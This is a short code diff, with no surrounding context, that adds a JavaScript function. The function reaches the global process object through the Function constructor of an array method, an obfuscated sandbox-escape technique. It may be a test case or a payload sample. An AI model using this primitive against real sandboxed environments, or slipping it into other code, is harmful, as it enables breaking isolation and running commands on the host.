@@ -1,0 +1,3 @@
+function handle() {
+  return []["filter"]["constructor"]("return this")().process;
+}
